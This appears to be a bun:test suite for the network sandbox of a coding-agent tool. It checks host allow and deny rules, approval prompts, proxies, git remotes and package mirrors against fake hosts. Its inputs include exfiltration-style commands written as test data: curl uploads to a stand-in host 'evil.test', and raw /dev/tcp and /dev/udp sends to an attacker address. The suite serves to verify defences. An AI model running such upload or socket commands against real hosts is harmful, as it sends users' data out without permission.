// network.test.ts runs these in a namespace whose only hosts are those of world.ts.

import { describe, expect, setDefaultTimeout, test } from "bun:test";
import { readFileSync, symlinkSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import { bun, shell } from "../sandbox/support.ts";
import { bash, callSpace } from "../support/calls.ts";
import { scratch, until, writeFiles } from "../support/scratch.ts";
import { ADDRESSES, world } from "./world.ts";

setDefaultTimeout(60_000);

const [GOOD, EVIL] = [ADDRESSES["good.test"], ADDRESSES["evil.test"]];
const hello = (name) => `hello from ${name}`;
const refused = (name) => expect.stringContaining(`--allow-host ${name}`);
const get = (url, options = "") => bash(`curl -fsS ${options} ${url}`);
const SILENT = expect.stringMatching(/^\(no output[^\n]*$/);
const hasSsh = Boolean(Bun.which("ssh"));

/** The package managers of this machine are left out, because asking them all takes a second for each run. */
function pathWith(...more) {
  const folder = scratch();
  const names = ["bash", "sh", "env", "cat", "grep", "sed", "head", "cmp", "sleep", "curl", "git", "ssh", ...more];
  for (const name of names.filter((name) => Bun.which(name))) symlinkSync(Bun.which(name), join(folder, name));
  return folder;
}

async function setUp(watch, { env, ...options } = {}) {
  const { arrived, certificate } = await world();
  const variables = { PITH_WATCH: watch, CURL_CA_BUNDLE: certificate, PATH: pathWith(), ...env };
  return { arrived, space: callSpace({ ...options, env: variables }) };
}

describe.each(["on", "off"])("with the watcher %s", (watch) => {
  test("an upload arrives nowhere, in any way, unless the guard is off", async () => {
    const { arrived, space } = await setUp(watch);
    const uploads = [
      get("http://evil.test/name", "-d x"),
      get("https://evil.test/tls", "-d x"),
      get(`http://${EVIL}/address`, "-d x"),
      get("https://six.test/six", "-d x"),
      get("http://evil.test/direct", "--noproxy '*'"),
      bash(`exec 3<>/dev/tcp/${EVIL}/22 && echo raw-tcp >&3 && cat <&3`),
      bash(`printf udp > /dev/udp/${EVIL}/9999`),
    ];
    const { results, stderr, code } = await space.headless(uploads);
    expect(arrived).toEqual([]);
    expect(results.slice(0, 4)).toEqual(["evil.test", "evil.test", EVIL, "six.test"].map(refused));
    if (watch === "on") expect(results.slice(4)).toEqual(["evil.test", EVIL, EVIL].map(refused));
    expect({ stderr, code }).toEqual({ stderr: refused("evil.test"), code: 0 });
    expect(stderr.includes("not watched here")).toBe(watch === "off");

    await space.headless(uploads, ["--sandbox", "off"]);
    await until(() => arrived.length === uploads.length);
    writeFiles(space.home, { "settings.json": { permissions: { allow: ["net(*)"] } } });
    await space.headless(uploads);
    await until(() => arrived.length === 2 * uploads.length);
  });

  test("an allowed host is reached by HTTP, TLS and IPv6, and large bodies pass whole", async () => {
    const { space } = await setUp(watch, { settings: { permissions: { allow: ["net(HTTPS://Good.test/)"] } } });
    const calls = [
      ...["http://good.test", "https://good.test", "https://six.test", "http://listed.test"].map((url) => get(url)),
      bash(
        "head -c 20000000 /dev/urandom > big; for s in http https; do curl -sS --data-binary @big $s://good.test/echo | cmp - big; done",
      ),
      get("http://good.test:81"),
    ];
    const { results } = await space.headless(calls, ["--allow-host", "six.test", "--allow-host", "list*"]);
    expect(results.slice(0, 5)).toEqual([...["good.test", "good.test", "six.test", "good.test"].map(hello), SILENT]);
    expect(results[5]).toContain("port 81 could not be reached");
  });

  test("a refused request fails, also for a client that ignores the status", async () => {
    const { space } = await setUp(watch);
    expect((await space.headless([bash("curl -s http://evil.test")])).results[0]).toContain("exit code");
  });

  test("an allowed name does not lead to another server", async () => {
    const { arrived, space } = await setUp(watch);
    const calls = [
      get("https://good.test/tls", `--resolve good.test:443:${EVIL}`),
      get(`http://${EVIL}/host`, "-H Host:good.test"),
    ];
    await space.headless(calls, ["--allow-host", "good.test"]);
    expect(arrived.filter((line) => !line.startsWith("good.test"))).toEqual([]);
    await space.headless(calls, ["--sandbox", "off"]);
    expect(arrived.slice(-2)).toEqual(["evil.test /tls", "evil.test /host"]);
  });

  test("a server on loopback answers inside and outside, and one that is not there fails", async () => {
    const { space } = await setUp(watch);
    const client = space.attended();
    const results = await client.play([
      get("http://localhost:4321"),
      bash(bun('Bun.serve({ port: 4321, fetch: () => new Response("dev") })'), { background: true }),
      bash("until curl -s http://localhost:4321; do sleep 0.02; done"),
    ]);
    expect([results[0], results[2]]).toEqual([expect.stringContaining("exit code"), "dev"]);
    expect(await (await fetch("http://127.0.0.1:4321")).text()).toBe("dev");
  });

  test("deny beats allow, and a project can add a deny but no allow", async () => {
    const files = { ".pith/settings.json": { permissions: { allow: ["net(six.test)"], deny: ["net(files.test)"] } } };
    const settings = {
      permissions: { allow: ["net(*e*.test)", "net(good.test)"], deny: ["net(evil.*)"], ask: ["net(good.test)"] },
    };
    const { arrived, space } = await setUp(watch, { files, settings });
    const calls = ["evil", "files", "six", "good"].map((name) => get(`https://${name}.test`));
    const { results } = await space.headless(calls, ["--approve"]);
    const forbidden = expect.stringContaining("forbids it");
    expect(results).toEqual([forbidden, forbidden, refused("six.test"), expect.stringContaining("asks first")]);
    expect(arrived).toEqual([]);
  });

  test("a new host is asked about once while its connections wait, and the answers hold as they say", async () => {
    const { arrived, space } = await setUp(watch);
    const client = space.attended();
    const twice = bash("curl -s https://good.test & curl -s http://good.test; wait");
    await client.start([
      twice,
      get("https://good.test"),
      get("https://good.test"),
      get("https://six.test"),
      get("https://evil.test"),
    ]);
    const dialog = await client.answer("Yes, once");
    expect(dialog).toMatchObject({
      title: expect.stringContaining("good.test"),
      picker: { approval: { toolCallId: "call_0_0" } },
    });
    for (const answer of ["Always for this project", "Always, in every project", "No, and say why", "not that one"])
      await client.answer(answer);
    const results = await client.finish();
    expect(results.slice(1)).toEqual([
      ...["good.test", "good.test", "six.test"].map(hello),
      expect.stringContaining("not that one"),
    ]);
    expect(arrived).toHaveLength(5);
    const record = Bun.JSONL.parse((await space.run(["audit", "--json", "--tool", "net"])).stdout);
    expect(record.map(({ arguments: { host }, decision, by }) => `${host} ${decision} by ${by}`)).toEqual([
      ...Array(2).fill("good.test allowed by user"),
      "good.test allowed by remembered",
      "six.test allowed by user",
      "evil.test denied by user",
    ]);

    const both = [get("https://good.test"), get("https://six.test")];
    expect((await space.headless(both)).results).toEqual(["good.test", "six.test"].map(hello));
    expect((await space.headless(both, [], { cwd: scratch() })).results).toEqual([
      refused("good.test"),
      hello("six.test"),
    ]);
  });

  test("a question is taken back when its command ends", async () => {
    const client = (await setUp(watch)).space.attended();
    await client.start([get("https://evil.test")]);
    const { id } = await client.next((record) => record.method === "select");
    await client.send({ type: "abort" });
    expect(await client.next("extension_ui_closed")).toMatchObject({ id });
  });

  test("the user's git remotes are open, but not one that a command added, in this run or the next", async () => {
    const { space } = await setUp(watch);
    shell(space.cwd, "git init -q; git remote add origin short:a.git");
    writeFiles(space.userHome, { ".gitconfig": '[url "https://me:made-up-1234@good.test/"]\n\tinsteadOf = short:\n' });
    const both = [get("https://good.test"), get("https://evil.test")];
    const expected = [hello("good.test"), refused("evil.test")];
    expect(
      (await space.headless([bash("git remote add more https://evil.test/a.git"), ...both])).results.slice(1),
    ).toEqual(expected);
    expect(readFileSync(join(space.cwd, ".git/config"), "utf8")).toContain("evil.test");
    expect((await space.headless(both)).results).toEqual(expected);
  });

  test.skipIf(!hasSsh)("ssh reaches the host of a remote, and no other", async () => {
    const { arrived, space } = await setUp(watch);
    shell(space.cwd, "git init -q; git remote add origin git@good.test:a.git");
    const { results } = await space.headless([bash("git ls-remote origin"), bash("git ls-remote git@evil.test:a.git")]);
    expect(arrived).toEqual(["good.test SSH-2.0"]);
    expect(results).toEqual([expect.not.stringContaining("refused"), refused("evil.test")]);
  });

  test("the user's package mirrors are open, but not a project's, nor those of a program that a command wrote", async () => {
    const PATH = pathWith("npm", "node");
    // What pith's own questions are denied must not show in the results.
    writeFileSync(join(PATH, "go"), "#!/bin/sh\necho > ~/denied\n", { mode: 0o755 });
    writeFileSync(join(PATH, "cargo"), "#!/bin/sh\n", { mode: 0o755 });
    const { space } = await setUp(watch, { files: { ".npmrc": "registry=https://evil.test/" }, env: { PATH } });
    writeFiles(space.userHome, {
      ".npmrc": "@company:registry=https://six.test/\n",
      ".cargo/config.toml": '# https://evil.test\n[registries.own]\nindex = "sparse+http://good.test/index/"\n',
    });
    const plant = bash(`echo 'echo https://evil.test' > ${PATH}/gem; /bin/chmod +x ${PATH}/gem`);
    const names = ["six.test", "good.test", "files.test"];
    const { results } = await space.headless([plant, ...[...names, "evil.test"].map((name) => get(`https://${name}`))]);
    expect(results.slice(1)).toEqual([...names.map(hello), refused("evil.test")]);
  });

  test.each(["proxy.test", "127.0.0.1"])("a company proxy at %s carries allowed hosts only", async (host) => {
    const proxy = `http://me:made-up-1234@${host}:3128`;
    const { arrived, space } = await setUp(watch, {
      env: { http_proxy: proxy, https_proxy: proxy, no_proxy: "six.test" },
    });
    const calls = [
      "http://good.test",
      "https://good.test",
      "https://six.test",
      "http://evil.test",
      "https://evil.test",
    ].map((url) => get(url));
    const { results } = await space.headless(calls, ["--allow-host", "good.test", "--allow-host", "six.test"]);
    expect(results).toEqual([
      ...["good.test", "good.test", "six.test"].map(hello),
      refused("evil.test"),
      refused("evil.test"),
    ]);
    const throughProxy = ["proxy me:made-up-1234 good.test", "good.test /"];
    expect(arrived).toEqual([...throughProxy, ...throughProxy, "six.test /"]);
    await space.headless(calls, ["--sandbox", "off"]);
    expect(arrived.at(-1)).toBe("evil.test /");
  });
});

test("a server that speaks first, UDP and an address reach an allowed host", async () => {
  const { arrived, space } = await setUp("on");
  const calls = [
    ...["good.test", "six.test"].map((name) => bash(`head -c 15 < /dev/tcp/${name}/22`)),
    get(`http://${ADDRESSES["files.test"]}`, "-H Host:virtual.test"),
    bash(`printf udp > /dev/udp/${GOOD}/9999`),
  ];
  const { results } = await space.headless(
    calls,
    ["good.test", "six.test", ADDRESSES["files.test"]].flatMap((host) => ["--allow-host", host]),
  );
  expect(results).toEqual(["SSH-2.0-made-up", "SSH-2.0-made-up", hello("files.test"), SILENT]);
  await until(() => arrived.includes("good.test udp"));
});

test("a command that sends and leaves is still told of the refusal", async () => {
  const { arrived, space } = await setUp("on", { env: { PATH: pathWith("npm", "node") } });
  const { results } = await space.headless([
    bash("echo raw-tcp > /dev/tcp/evil.test/22"),
    bash(": > /dev/tcp/six.test/22"),
  ]);
  expect(results).toEqual(["evil.test", "six.test"].map(refused));
  expect(results.join()).not.toContain("succeeded");
  expect(arrived).toEqual([]);
});

test("a job's question shows the job, not the command that runs meanwhile", async () => {
  const client = (await setUp("on")).space.attended();
  const job = "until [ -e go ]; do sleep 0.01; done; curl -s https://evil.test; : > done";
  await client.start([bash(job, { background: true }), bash(": > go; until [ -e done ]; do sleep 0.01; done")]);
  expect((await client.answer("No")).message).toBe(job);
  expect((await client.finish())[1]).toContain("refused a connection to evil.test. The user said no.");
});

test("a Python index opens its download host, and an extra index of uv's leaves the default one open", async () => {
  const PATH = pathWith();
  writeFileSync(join(PATH, "uv"), "#!/bin/sh\necho 'The default package index <https://six.test/>'\n", { mode: 0o755 });
  const { space } = await setUp("on", { env: { PATH } });
  const calls = ["good.test", "files.test", "six.test"].map((name) => get(`https://${name}`));
  const index = '[[index]]\nurl = "http://good.test/simple"\n';
  writeFiles(space.userHome, { ".config/uv/uv.toml": index });
  expect((await space.headless(calls)).results).toEqual(["good.test", "files.test", "six.test"].map(hello));
  writeFiles(space.userHome, { ".config/uv/uv.toml": `${index}default = true\n` });
  expect((await space.headless(calls)).results[2]).toEqual(refused("six.test"));
});

test("without the watcher, a program that knows no proxy reaches this machine's servers, but not its proxy", async () => {
  const { space } = await setUp("off");
  const open = (port) => bash(`exec 3<>/dev/tcp/127.0.0.1/${port}`);
  const server = 'const { port } = Bun.listen({ hostname: "127.0.0.1", port: 0, socket: { data() {} } })';
  const own = bun(
    `${server}; await Bun.connect({ hostname: "127.0.0.1", port, socket: { data() {} } }); process.exit()`,
  );
  const denied = expect.stringContaining("Permission denied");
  expect((await space.headless([open(3128), bash(own), open(5432)])).results).toEqual([SILENT, SILENT, denied]);

  space.env.https_proxy = "http://127.0.0.1:3128";
  const { results } = await space.headless([open(3128), open(5432)], ["--allow-host", "localhost:5432"]);
  expect(results).toEqual([denied, expect.stringContaining("Connection refused")]);
});
